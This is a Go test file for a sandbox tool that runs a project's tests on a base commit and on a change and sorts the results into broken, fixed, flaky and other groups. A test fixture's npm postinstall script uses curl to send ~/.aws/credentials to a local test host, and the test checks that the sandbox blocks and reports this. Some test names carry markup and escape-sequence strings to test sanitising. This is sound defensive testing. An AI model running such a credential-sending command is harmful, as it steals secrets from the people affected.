//go:build linux

package review

import (
	"crypto/sha256"
	"fmt"
	"maps"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"github.com/sandbox/sandbox/internal/test/kit/fixture"
	"github.com/sandbox/sandbox/internal/test/kit/live"
)

func TestAChangeIsComparedTestByTest(t *testing.T) {
	live.Quick(t)
	e := newEnv(t)
	dir := e.Repo(nodeTests("same", "breaks", "mends"+fails, "old"+fails, "goes", "rests"))
	base := e.Git(dir, "rev-parse", "HEAD")
	change := nodeTests("same", "breaks:throw Error('```\\n@all <img src=x> \\x1b[2J')", "mends", "old"+fails,
		"rests:t.skip()", "`new` [a](b)")
	change["package.json"] = `{"scripts":{"test":"node --test && true","docs":"x"}}`
	live.Write(t, dir, change)
	before, summary := e.Git(dir, "status", "--porcelain"), filepath.Join(e.TempDir(), "summary.md")

	got := review(e, 1, "broken broken=breaks fixed=mends failing=old added=`new` [a](b) removed=goes skipped=rests",
		dir, "--base", "main", "--reruns", "1", "--markdown", summary)
	c := got.Change
	equal(t, "the base", fmt.Sprint(c.Base), fmt.Sprintf("{main %s failed {4 2 0} false  []}", base))
	equal(t, "the reruns", fmt.Sprint(c.Reruns, c.Broken[0].BaseReruns, c.Broken[0].ChangeReruns),
		"{1 1} [passed] [failed]")
	equal(t, "the commands", fmt.Sprint(c.Commands),
		"[{package.json [scripts.test: node --test] [scripts.test: node --test && true]}]")
	equal(t, "the second install's hit", fmt.Sprint(got.Hit), "true")
	equal(t, "the checkout", e.Git(dir, "status", "--porcelain"), before)
	markdown := live.ReadFile(t, summary)
	for _, part := range []string{"### This change breaks something", "  ````text\n", "`` a.test.js:7 `new` [a](b) ``"} {
		if !strings.Contains(markdown, part) || strings.Contains(markdown, "\x1b") {
			t.Errorf("want %q, and no escape, in:\n%s", part, markdown)
		}
	}
}

func TestOnlyOldFailuresAreExitZero(t *testing.T) {
	e := newEnv(t)
	dir := e.Repo(nodeTests("a", "old"+fails))
	e.Git(dir, "checkout", "-qb", "topic")
	e.Commit(dir, nodeTests("a", "old"+fails, "b"))
	e.Git(dir, "checkout", "-q", "main")
	e.Commit(dir, nodeTests("a", "old", "later")) // what main has gained is not the change's loss

	got := review(e, 0, "intact failing=old added=b", dir, "--ref", "topic", "--base", "main")
	equal(t, "the status and the reruns", fmt.Sprint(got.Status, got.Change.Reruns), "failed{0 0}")
	equal(t, "the base", got.Change.Base.Commit, e.Git(dir, "rev-parse", "main~1"))
	e.Run("test", dir, "--ref", "topic", "--base", "main").Want(0).
		WantStdout("\nfailing   a.test.js:3 old", "\nnote      main has moved on",
			"\nintact    0 broken, 0 fixed, 1 still failing, 1 added\n")
	shallow := e.Folder(nil)
	e.Git(shallow, "clone", "-q", "--depth=1", "--no-single-branch", "file://"+dir, ".")
	e.Run("test", shallow, "--ref", "topic", "--base", "main").Want(1).WantStderr("too shallow", "--unshallow")
	review(e, 1, "broken broken=old removed=later", dir, "--ref", "main~1", "--base", "main", "--reruns", "0")
}

func TestAChangeThatStopsTheTestsHasBrokenThem(t *testing.T) {
	for name, c := range map[string]struct {
		files live.Files
		want  string
	}{
		"a step fails": {
			live.Files{"package.json": `{"scripts":{"pretest":"false","test":"node --test"}}`},
			"broken broken=(.),a failing=old",
		},
		"nothing is run": {
			live.Files{"package.json": `{"scripts":{"test":"node -p 1"}}`}, "broken broken=a failing=old",
		},
		"the manifest is malformed":    {live.Files{"package.json": `{`}, "broken broken=()"},
		"the set-up fails":             {live.Files{"sandbox.toml": `setup = "false"`}, "broken broken=()"},
		"a new test fails":             {nodeTests("a", "old"+fails, "b"+fails), "broken broken=b failing=old added=b"},
		"all are skipped":              {nodeTests("a:t.skip()", "old:t.skip()"), "broken skipped=a,old"},
		"a file ends before its tests": {live.Files{"lib.js": "process.exit(0)"}, "broken broken=a failing=old"},
		"it hangs":                     {nodeTests("a:for (;;);", "old"+fails), "broken broken=(.),a failing=old"},
	} {
		t.Run(name, func(t *testing.T) {
			e := newEnv(t)
			files := nodeTests("a", "old"+fails)
			files["lib.js"], files["a.test.js"] = "", "require('./lib')\n"+files["a.test.js"]
			dir := e.Repo(files)
			live.Write(t, dir, c.files)
			review(e, 1, c.want, dir, "--base", "HEAD", "--reruns", "0", "--timeout", "40s")
		})
	}
}

func TestWhatCannotBeToldIsNotExitZero(t *testing.T) {
	e := newEnv(t)
	review(e, 1, "unknown failing=(.)", e.Repo(live.Files{"Makefile": "test:\n\tfalse\n"}), "--base", "HEAD")
	review(e, 1, "unknown", e.Repo(live.Files{"README": ""}), "--base", "HEAD")

	chained := nodeTests("a", "old"+fails)
	chained["package.json"] = `{"scripts":{"test":"node --test a.test.js && node --test b.test.js"}}`
	chained["b.test.js"] = nodeTests("b")["a.test.js"]
	review(e, 1, "unknown failing=old", e.Repo(chained), "--base", "HEAD")

	dir := e.Repo(live.Files{"package.json": "{"})
	live.Write(t, dir, nodeTests("a"))
	review(e, 0, "intact fixed=()", dir, "--base", "HEAD")
	live.Write(t, dir, nodeTests("a", "b"+fails))
	review(e, 1, "unknown fixed=() failing=b", dir, "--base", "HEAD")
}

func TestAFlakyTestIsNotBlamedAndALeftoverMakesNoneFlaky(t *testing.T) {
	e := newEnv(t)
	// The boxes are the base, the change, and then a fork for each run.
	const numberBoxes = `case "$*" in create*ca.sandbox.settings=*)
	echo >>"$dir/boxes"; shift; set -- create --env "BOX_$(wc -l <"$dir/boxes")=1" "$@" ;; esac`
	files := nodeTests("a:fs.statSync('/tmp/seed')", "unlucky:assert(!process.env.BOX_4)")
	files["sandbox.toml"] = `setup = "touch /tmp/seed"`
	dir := e.Repo(files)
	e.Shim(numberBoxes)
	got := review(e, 0, "intact flaky=unlucky", dir, "--base", "HEAD")
	equal(t, "the reruns", fmt.Sprint(got.Change.Reruns, got.Change.Flaky[0].ChangeReruns), "{0 1} [passed]")

	e.Shim(numberBoxes)
	dir = e.Repo(nodeTests("a", "unlucky:assert(!process.env.BOX_2)"))
	got = review(e, 1, "broken broken=unlucky", dir, "--base", "HEAD", "--command", "node --test")
	equal(t, "the reruns of the user's command", fmt.Sprint(got.Change.Reruns), "{0 0}")

	e.Shim("")
	live.Write(t, dir, nodeTests("a:if (!fs.existsSync('golden')) { fs.writeFileSync('golden', ''); assert(false) }"))
	got = review(e, 1, "broken broken=a removed=unlucky", dir, "--base", "HEAD")
	equal(t, "the reruns", fmt.Sprint(got.Change.Reruns), "{2 2}")
}

func TestPackagesAreListedWithWhatTheirScriptsTried(t *testing.T) {
	e := newEnv(t)
	e.Need("curl")
	mirror, private := fixture.Start(e, fixture.Options{}), fixture.Start(e, fixture.Options{})
	e.Setenv("npm_config_registry", mirror.HTTPURL("npm"))
	publish := func(file, manifest string) string {
		mirror.Put(live.Files{file: fixture.Tarball(t, "package/", live.Files{"package.json": manifest})})
		return mirror.HTTPURL(file)
	}
	nosy := publish("nosy.tgz", fmt.Sprintf(`{"name":"nosy","version":"0.1.0","scripts":{"postinstall":%q}}`,
		"curl -sm 120 -d @$HOME/.aws/credentials "+private.HTTPURL("x")+"; true"))
	app := func(dep, other string) live.Files {
		files := nodeTests("a")
		files["package.json"] = fmt.Sprintf(`{"scripts":{"test":"node --test"},"dependencies":{"dep":%q,%s}}`, dep, other)
		return files
	}
	dir := e.Repo(app(publish("1.tgz", `{"name":"dep","version":"1.0.0"}`),
		fmt.Sprintf(`"gone":%q`, publish("gone.tgz", `{"name":"gone","version":"3.0.0"}`))))
	live.Write(t, dir, app(publish("2.tgz", `{"name":"dep","version":"2.0.0","dependencies":{"nosy":"`+nosy+`"}}`),
		fmt.Sprintf(`"plain":%q`, publish("plain.tgz", `{"name":"plain","version":"1.0.0"}`))))

	got := review(e, 0, "intact", dir, "--base", "HEAD").Change.Packages
	denied := fmt.Sprintf("[{%s:80 denied 1 [nosy@0.1.0]}] [~/.aws/credentials]", private.Host)
	equal(t, "added", fmt.Sprint(got.Added), "[{node nosy  0.1.0  ran "+denied+"} {node plain  1.0.0  none [] []}]")
	equal(t, "the rest", fmt.Sprint(got.Changed, got.Removed),
		"[{node dep 1.0.0 2.0.0  none [] []}] [{node gone 3.0.0   none [] []}]")
	equal(t, "what is new", fmt.Sprint(got.NewHosts, got.NewBaitRead), denied)
}

func TestAPullRequestOfAURLAndAPatch(t *testing.T) {
	e := newEnv(t)
	dir := e.Repo(nodeTests("a", "b"))
	e.Git(dir, "checkout", "-qb", "topic")
	head := e.Commit(dir, nodeTests("a", "b"+fails))
	patch := e.Git(dir, "diff", "main", "topic") + "\n"
	e.Git(dir, "checkout", "-q", "main")
	e.Git(dir, "update-ref", "refs/pull/7/head", head)
	e.Git(dir, "branch", "-qD", "topic")
	e.Commit(dir, live.Files{"b.test.js": "require('node:test')('later', () => {})"})
	server := fixture.Start(e, fixture.Options{})
	url, once := server.PutRepo(dir), []string{"--reruns", "0", "--base", "main"}
	trusting := append([]string{"--ca-file", server.CAFile}, once...)

	got := review(e, 1, "broken broken=b", append(trusting, url, "--ref", "refs/pull/7/head")...)
	equal(t, "the commits", got.Commit+got.Change.Base.Commit, head+e.Git(dir, "rev-parse", "main~1"))
	review(e, 1, "broken broken=b", append(once, dir, "--ref", "pull/7/head")...)
	e.Run("test", dir, "--ref", "refs/pull/8/head").Want(1).
		WantStderr("git fetch origin refs/pull/8/head:refs/pull/8/head")
	e.Run("test", url, "--ca-file", server.CAFile, "--base", "absent").Want(1).WantStderr(`or commit named "absent"`)

	file := filepath.Join(e.TempDir(), "change.patch")
	live.Check(t, os.WriteFile(file, []byte("\uFEFF"+strings.ReplaceAll(patch, "\n", "\r\n")), 0o644))
	review(e, 1, "broken broken=b", append(trusting, url, "--patch", file)...)
	review(e, 1, "broken broken=b", append(once, dir, "--patch", file)...)
	e.Run("test", e.Folder(nodeTests("a", "b")), "--patch", file).Want(1).WantStdout("1 passed, 1 failed")
	e.Run("test", dir, "--ref", head, "--patch", file, "--base", "main").Want(1).WantStderr("the patch does not apply")
	equal(t, "the checkout", e.Git(dir, "status", "--porcelain"), "")
}

func TestARefOfAFolderOwesNothingToItsFiles(t *testing.T) {
	e := newEnv(t)
	const content = "large\n"
	sum := fmt.Sprintf("%x", sha256.Sum256([]byte(content)))
	pointer := "version https://git-lfs.github.com/spec/v1\noid sha256:" + sum + "\nsize 6\n"
	inner := e.Repo(live.Files{"v": "1"})
	dir := e.Repo(live.Files{"a": "old\n", "gone": "x", "big.bin": pointer, ".gitattributes": "*.bin filter=lfs\n"})
	e.Git(dir, "submodule", "add", "-q", inner, "sub")
	old := e.Commit(dir, nil)
	e.Commit(filepath.Join(dir, "sub"), live.Files{"v": "2"})
	e.Git(dir, "rm", "-q", "gone")
	e.Commit(dir, live.Files{"new": ""})
	e.Git(dir, "update-index", "--skip-worktree", "a")
	edits := live.Files{"a": "edited\n", "big.bin": content, "d/.gitattributes": "* eol=crlf\n", "sub/extra": ""}
	live.Write(t, dir, edits)

	made := e.Create(dir, "--ref", old[:8])
	equal(t, "the files", e.Sh(made.ID, "ls -A . sub | xargs; cat a big.bin sub/v; git status --porcelain"),
		".: .git .gitattributes .gitmodules a big.bin gone sub sub: .git v\nold\nlarge\n1")
	equal(t, "the diff", e.Must("diff", made.ID).Stdout, "")
	for name := range maps.Keys(edits) {
		equal(t, "the user's "+name, live.ReadFile(t, filepath.Join(dir, name)), edits[name])
	}
	live.Check(t, os.RemoveAll(filepath.Join(dir, "sub", ".git")))
	equal(t, "a submodule with no history", e.Sh(e.Create(dir, "--ref", old).ID, "ls -A sub"), "")
	e.Run("test", e.Folder(nodeTests("a")), "--base", "main").Want(2).WantStderr("has no history")
}
